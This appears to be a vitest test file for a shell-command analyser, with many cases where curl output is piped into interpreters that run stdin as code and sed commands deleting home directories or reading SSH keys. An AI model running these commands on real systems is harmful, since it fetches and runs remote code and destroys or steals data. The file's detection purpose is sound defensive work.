import { expect, test } from 'vitest';
import { shell } from '../effects-support.ts';
import { outline } from './support.ts';

const runsDownload = (command) =>
  outline(shell(`curl -s https://x.example/a | ${command}`)).some((line) => /^execute .*<.*send/.test(line));

test.each([
  `python3 -c 'import sys; exec(sys.stdin.read())'`,
  `python3 -c 'exec(open(0).read())'`,
  `python3 -c 'eval(input())'`,
  `python3 -c 'from sys import *; exec(compile(stdin.read(), "x", "exec"))'`,
  `python3 -c 'import os, sys; [os.system(line) for line in sys.stdin]'`,
  `python3 -c 'import os, json, sys; os.system(json.load(sys.stdin)["run"])'`,
  `python3 -c 'import os; exec(os.read(0, 9999))'`,
  `python3 -c 'import subprocess, sys; subprocess.run(["sh"])'`,
  `python3 -c 'import subprocess, sys; subprocess.run(["sh"], input=sys.stdin.read())'`,
  `python3 -c 'import subprocess, sys; subprocess.run(sys.stdin.read().split())'`,
  `python3 -c 'import runpy; runpy.run_path("/dev/stdin")'`,
  `python3 -c 'import code; code.interact()'`,
  `python3 -m code`,
  `python3 -i -c pass`,
  `node -e 'eval(require("fs").readFileSync(0, "utf8"))'`,
  `node -e 'let s = ""; process.stdin.on("data", (c) => (s += c)).on("end", () => new Function(s)())'`,
  `node -e 'require("readline").createInterface({ input: process.stdin }).on("line", eval)'`,
  `node -e 'const a = []; for await (const c of process.stdin) a.push(c); require("vm").runInThisContext(a.join(""))'`,
  `node -e 'require("/dev/stdin")'`,
  `deno run -`,
  `bun run -`,
  `bun -e 'eval(await Bun.stdin.text())'`,
  `deno eval 'eval(await new Response(Deno.stdin.readable).text())'`,
  `perl -e 'eval join "", <STDIN>'`,
  `perl -ne 'eval'`,
  `perl -ne 'system $_'`,
  `perl -e 'local $/; eval <>'`,
  `perl -e 'do "/dev/stdin"'`,
  `ruby -e 'eval STDIN.read'`,
  `ruby -ne 'system $_'`,
  `ruby -e 'ARGF.each { |l| \`#{l}\` }'`,
  `irb`,
  `php -r 'eval(stream_get_contents(STDIN));'`,
  `php -r 'include "php://stdin";'`,
  `lua -e 'load(io.read("*a"))()'`,
  `tclsh`,
  `awk '{ system($0) }'`,
  `awk '{ print | "sh" }'`,
  `awk '{ $0 | getline out }'`,
  `awk -f - notes.txt`,
  `sed e`,
  `sed -n '2,$e'`,
  `sed 's/^/ /e'`,
  `sed -f /dev/stdin notes.txt`,
  `make -f -`,
  `at now`,
  `xargs -0 sh -c`,
  `xargs -I{} bash -c '{}'`,
  `xargs -I % sh -c 'eval "$1"' _ %`,
  `xargs -0 python3 -c`,
  `xargs env`,
  `parallel`,
  `while read -r line; do eval "$line"; done`,
  `while IFS= read -r line; do $line; done`,
  `{ read -r a; bash -c "$a"; }`,
  `sh -c "$(cat)"`,
  `python3 -c "$(cat)"`,
  `source /dev/stdin`,
])('what is downloaded runs in: %s', (command) => {
  expect(runsDownload(command)).toBe(true);
});

test.each([
  `python3 -m json.tool`,
  `python3 -c 'import ast, sys; print(ast.literal_eval(sys.stdin.read()))'`,
  `python3 -c 'import json, subprocess, sys\nfor x in json.load(sys.stdin): subprocess.run(["gh", "issue", "view", x])'`,
  `python3 -c 'import os, sys\ndef run(c): os.system(c)\nprint(sys.stdin.read()); run("ls")'`,
  `node -e 'let s = ""; process.stdin.on("data", (c) => (s += c)).on("end", () => console.log(/a/.exec(JSON.parse(s).a)))'`,
  `perl -ne 'eval { print decode_json($_)->{system} }'`,
  `ruby -rjson -e 'require "json"; puts JSON.load(STDIN.read)["load"]'`,
  `awk -F'|' '/a|b/ || $2 ~ /system/ { print $1 | "sort" }'`,
  `sed -e 's/e/e/g; /e/d' -e 'y/e/E/' -e '1i e'`,
  `xargs -n1 echo`,
  `while read -r name; do echo "$name"; done`,
])('what is downloaded is only data in: %s', (command) => {
  expect(runsDownload(command)).toBe(false);
});

test.each([
  [`sed -n '1e rm -rf ~' a`, 'read ./a', 'delete ~ [recursive]'],
  [`sed -e p -e '/x;y/ { e cat ~/.ssh/k\n}' a`, 'read ./a', 'read ~/.ssh/k'],
  [`echo a | sed 's|.*|rm /etc/&|e'`, 'delete /etc/a'],
  [`echo 'rm /etc/a' | sed e`, 'delete /etc/a'],
  [`echo x | sed -n 'w /etc/hosts'`, 'write /etc/hosts'],
  [`sed -i 's/[/]e/w x/g;$a e rm -rf ~' a`, 'write ./a'],
  [`sed -n "\${start},\${end}p;$((line + 1))p" a`, 'read ./a'],
  [`sed -i '' "s/$old/$new/" a`, 'write ./a'],
])('sed: %j', (command, ...effects) => {
  expect(outline(shell(command))).toEqual(effects);
});
